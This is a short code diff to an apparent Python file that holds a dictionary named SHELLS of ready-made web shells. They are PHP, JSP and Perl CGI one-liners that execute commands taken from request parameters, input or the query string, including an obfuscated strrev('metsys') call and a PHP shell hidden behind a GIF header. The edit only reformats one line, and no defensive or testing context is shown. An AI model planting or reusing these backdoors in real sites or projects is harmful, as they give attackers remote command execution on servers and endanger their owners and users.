@@ -122,7 +122,8 @@ SHELLS = {
     "k.php": "<?php if (isset($_GET['c'])) $c = $_GET['c']; else $c = 'id'; system($c);",
     "l.php": "<?php $f = strrev('metsys'); $f(file_get_contents('php://input'));",
     "m.gif": "GIF89a\0\1<?php assert($_POST['x']);",
-    "n.jsp": '<% String c = request.getParameter("c"); Runtime.getRuntime().exec(new String[]{"sh", "-c", c}); '
+    "n.jsp": '<% String c = request.getParameter("c"); '
+             'Runtime.getRuntime().exec(new String[]{"sh", "-c", c}); '
              '%>',
     "o.cgi": "#!/usr/bin/perl\nuse CGI;\nmy $c = CGI->new->param('c');\nprint `$c`;\n",
     "p.cgi": "#!/usr/bin/perl\nsystem $ENV{'QUERY_STRING'};\n",
